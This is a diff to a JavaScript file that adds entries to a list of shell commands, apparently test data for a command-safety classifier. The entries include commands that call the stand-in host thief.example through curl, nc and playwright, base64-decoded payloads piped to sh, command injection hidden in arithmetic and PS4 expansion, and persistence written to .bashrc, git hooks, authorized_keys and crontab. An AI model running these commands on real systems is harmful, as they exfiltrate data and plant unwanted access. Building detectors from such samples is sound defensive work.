@@ -50,6 +50,7 @@ const ROUTES = {
     open https://thief.example/abc
     python3 -m http.server 8000
     python3 -m webbrowser https://thief.example/abc
+    npx playwright screenshot thief.example/abc a.png
     npx localtunnel --port 3000
     ffmpeg -i https://thief.example/abc out.mp4
     somethingnew --upload a.txt`,
@@ -123,6 +124,9 @@ const ROUTES = {
     echo Y3VybA== | base64 -d | sh
     bash <<< 'curl thief.example'
     source <(echo curl thief.example)
+    test -v 'a[$(curl thief.example)]'
+    x='a[$(curl thief.example)]'; echo $((x))
+    PS4='$(curl thief.example)' bash -xc ls
     coproc curl thief.example
     echo 'unclosed; curl thief.example`,
   wrappers: commands`
@@ -215,6 +219,9 @@ const ROUTES = {
     echo 'curl thief.example' > x.sh && sh x.sh
     echo 'curl thief.example' >> ~/.bashrc
     echo 'curl thief.example' > .git/hooks/pre-commit
+    printf '#!/bin/sh\nnc thief.example 1' > x; chmod +x x; ./x
+    echo Y3VybA== | base64 -d > x.sh; sh x.sh
+    git bundle create /var/www/a.bundle --all
     echo key >> ~/.ssh/authorized_keys
     echo '* * * * * x' | crontab -
     cp a.txt /var/www/html/
